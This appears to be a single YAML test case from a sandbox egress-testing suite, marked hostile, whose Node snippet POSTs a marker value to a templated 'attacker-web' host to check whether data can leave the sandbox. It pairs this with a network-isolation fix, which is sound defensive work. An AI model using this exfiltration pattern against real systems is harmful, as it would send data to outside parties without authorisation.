id: network/node-fetch
kind: hostile
purpose: Posts data from Node.
severity: high
references: [T1071.001]
success: { arrived: attacker-web }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
node: |
  in_arena();
  const http = require("http");
  attempt();
  http.request({{attacker-web.url}}, { method: "POST", timeout: 2000 }, (reply) => reply.resume()).end({{mark}});
